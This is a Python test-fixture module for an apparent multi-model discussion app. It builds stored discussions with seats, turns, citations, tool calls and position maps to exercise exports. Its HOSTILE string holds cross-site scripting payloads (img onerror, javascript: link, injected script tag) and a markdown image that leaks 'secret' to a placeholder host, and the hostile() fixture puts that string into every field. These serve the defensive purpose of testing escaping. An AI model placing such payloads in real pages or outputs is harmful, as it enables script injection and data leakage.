"""Stored discussions with everything that an export can hold."""

import io
from dataclasses import asdict
from decimal import Decimal

from PIL import Image

from councillib.documents.source import Source
from discussions.evidence.citations import check_citations
from discussions.models import Attachment, Content, Discussion

SECRET_PROMPT = "A private prompt that nobody may read."
HOSTILE = (
    "<img src=x onerror=alert(1)> ![leak](https://example.invalid/?q=secret) "
    "[click](javascript:alert(1)) </style><script>alert(1)</script> | `"
)
CODE = "".join(
    [
        *(f"# filler {number}\n" for number in range(1, 31)),
        "def save(order):\n",
        "    # The queue is flushed only when the process exits cleanly.\n",
        "    queue.append(order)\n",
        *(f"# filler {number}\n" for number in range(34, 61)),
    ]
)
SOURCE = Source("shop/orders.py", "file", CODE, len(CODE))
EVIDENCE = (
    'The comment at `shop/orders.py:32` says "The queue is flushed only when the process exits '
    'cleanly", so a crash loses orders.\n\nIt also says "every order is written to disk twice for '
    'safety", which would help.'
)
VERDICT = """\
## Council Verdict
**Confidence:** Medium
### Consensus Answer
Write each order before answering. The queue at `shop/orders.py:33` lives only in memory.
### Key Insights
- The loss happens on a deploy, not only on a crash.
- A lost order costs $740 against $5 for the disk.
### Dissenting Points
- The Contrarian holds that the payment provider's log is already the record.
### Recommended Action
```python
def save(order: Order) -> None:
    # Durable before the reply
    Order.objects.create(total=order.total, tries=3, note="new")
```

| Option | Cost |
|---|--:|
| Write first | 2 ms |
| Keep the queue | 0 ms |
"""
QUERY = {
    "name": "query_tables",
    "summary": "Queried the tables",
    "query": "SELECT count(*) AS lost__orders FROM orders WHERE total * 2 > 100",
    "result": "lost__orders\n12",
}
POSITIONS = {
    "tally": [
        {"option": "Write before answering", "first": 1, "last": 3},
        {"option": "Keep the queue", "first": 2, "last": 0},
    ],
    "stances": [
        {"seat": seat, "name": name, "first": first, "last": "Write before answering"}
        | {"quote": quote, "verified": verified}
        for seat, name, first, quote, verified in [
            (2, "The Scholar", "Write before answering", "", False),
            (3, "The Logician", "Keep the queue", "The deploy case changes my mind.", True),
            (4, "The Contrarian", "Keep the queue", "Words that were never said.", False),
        ]
    ],
    "unplaced": [],
}


def stored_prompt(text):
    (content := Content.of(text)).save()
    return content


def png(colour="teal", size=(60, 40)):
    file = io.BytesIO()
    Image.new("RGB", size, colour).save(file, "PNG")
    return file.getvalue()


def stored(owner=None, names=("The Strategist", "The Critic"), **fields):
    defaults = {"topic": "Should we adopt microservices?", "status": "complete"}
    discussion = Discussion(owner=owner, **defaults | fields)
    discussion.thread, discussion.stored_options = discussion.pk, {"mode": discussion.mode}
    discussion.save()
    for number, name in enumerate((*names, "Secretary"), 1):
        discussion.seats.create(
            number=number,
            role="secretary" if name == "Secretary" else "councilor",
            councilor_id=name.split()[-1].lower(),
            name=name,
            description=f"Speaks as {name}.",
            backend="anthropic",
            model="claude-haiku-4-5",
            character=stored_prompt(SECRET_PROMPT),
        )
    return discussion


def following(parent, **fields):
    discussion = stored(parent.owner, topic="And then?", parent=parent, **fields)
    discussion.thread = parent.thread
    discussion.save()
    return discussion


def say(discussion, seat_number, text, kind="speech", round=1, **fields):
    seat = discussion.seats.filter(number=seat_number).first()
    count = discussion.turns.count()
    defaults = {
        "key": kind if kind in ("conclusion", "position_map", "title") else f"{kind}-{count}",
        "name": seat.name if seat else "owner",
        "status": "complete",
    }
    if seat:
        defaults |= {"backend": seat.backend, "model": seat.model, "cost": Decimal("0.002")}
        defaults |= {"input_tokens": 100, "output_tokens": 50}
    return discussion.turns.create(
        kind=kind, round=round, position=count, seat=seat, text=text, **defaults | fields
    )


def cited(text):
    return [asdict(citation) for citation in check_citations(text, [SOURCE], [])]


def verdict(owner=None):
    discussion = stored(
        owner,
        ("The Captain", "The Scholar", "The Logician", "The Contrarian"),
        topic="Where can this code lose data, and what should we change first?",
        title="Where the shop loses orders",
        mode="verdict",
        notices=["shop/logo.psd was left out: it is not text."],
    )
    discussion.seats.filter(number=4).update(stands_in_for="google/gemini-flash-latest")
    Attachment.objects.attach([SOURCE], discussion)
    say(discussion, 1, "Settle where orders are held.", "triage", 0, data={"debate": True})
    tools = [{"name": "read", "summary": "Read shop/orders.py, lines 1 to 60"}, QUERY]
    say(discussion, 2, EVIDENCE, citations=cited(EVIDENCE), tool_calls=tools)
    say(discussion, 3, "Crashes are rare, so the queue can stay.")
    say(discussion, 4, "The provider's log is the real record.")
    say(discussion, None, "We deploy ten times a day.", "interjection")
    say(discussion, 3, "The deploy case changes my mind.", round=2)
    miss = ["It states no disagreement under `### Disagreement`."]
    say(discussion, 4, "Fine.", round=2, data={"misses": miss}, notes=miss)
    fields = {"data": {"confidence": "Medium"}, "citations": cited(VERDICT)}
    say(discussion, 1, VERDICT, "conclusion", 1000, **fields)
    say(discussion, 5, "", "position_map", 1000, data=POSITIONS)
    discussion.infographics.create(status="complete", media_type="image/png", image=png())
    return discussion


def review(owner=None):
    names = ("The Strategist", "The Creative", "The Critic")
    discussion = stored(owner, names, mode="review", rounds=1)
    for seat in (1, 2, 3):
        say(discussion, seat, f"Answer number {seat}.")
    say(discussion, 1, "1. The Critic\n2. The Creative", "ballot", 2, data={"ranking": [3, 2]})
    say(discussion, 2, "1. The Critic\n2. The Strategist", "ballot", 2, data={"ranking": [3, 1]})
    say(discussion, 3, "Abstained.", "ballot", 2, data={"misses": ["Unreadable."]})
    say(discussion, 4, "Keep the monolith.", "conclusion", 1000)
    return discussion


def troubled(owner=None):
    discussion = stored(owner, mode="debate", status="partial")
    say(discussion, 1, "Start with a monolith.")
    say(discussion, 2, "Half a thou", status="failed", error="The stream was cut.", cost=None)
    say(discussion, 3, "Only one voice.", "round_summary", key="round-1-summary")
    say(discussion, 3, "An unfinished summ", "conclusion", 1000, status="stopped")
    say(discussion, 3, "", "position_map", 1000, status="failed", error="No credit.")
    return discussion


def hostile(owner=None):
    discussion = stored(owner, (HOSTILE,), topic=HOSTILE, title=HOSTILE, notices=[HOSTILE])
    tools = [{"name": "read", "summary": HOSTILE, "query": HOSTILE, "result": HOSTILE}]
    say(discussion, 1, HOSTILE, status="failed", error=HOSTILE, notes=[HOSTILE], tool_calls=tools)
    say(discussion, 2, HOSTILE, "conclusion", 1000)
    stance = {"seat": 1, "verified": True} | dict.fromkeys(("name", "first", "quote"), HOSTILE)
    data = {
        "tally": [{"option": option, "first": 1, "last": 1} for option in (HOSTILE, "我" * 80)],
        "stances": [stance | {"last": "我" * 80}],
        "unplaced": [HOSTILE],
    }
    say(discussion, 2, "", "position_map", 1000, data=data)
    return discussion
